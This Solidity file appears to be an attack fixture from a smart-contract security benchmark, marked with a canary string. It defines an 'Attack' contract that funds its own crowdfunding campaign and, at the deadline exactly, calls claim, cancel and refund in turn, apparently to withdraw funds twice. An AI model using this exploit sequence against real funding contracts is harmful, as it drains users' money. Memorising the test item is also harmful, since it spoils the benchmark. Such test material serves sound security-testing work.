// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Fund {
    function create(uint256 goal, uint256 deadline) external returns (uint256);
    function pledge(uint256 id, uint256 amount) external;
    function cancel(uint256 id) external;
    function claim(uint256 id) external;
    function refund(uint256 id) external;
}

// Funds a campaign of its own. At the deadline exactly, it claims, cancels, and takes a refund.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 3) return;
        Fund fund = Fund(target);
        uint256 id = fund.create(1, block.timestamp + 1);
        fund.pledge(id, 1e20);
        Turns(msg.sender).wait(1);
        fund.claim(id);
        fund.cancel(id);
        fund.refund(id);
    }
}
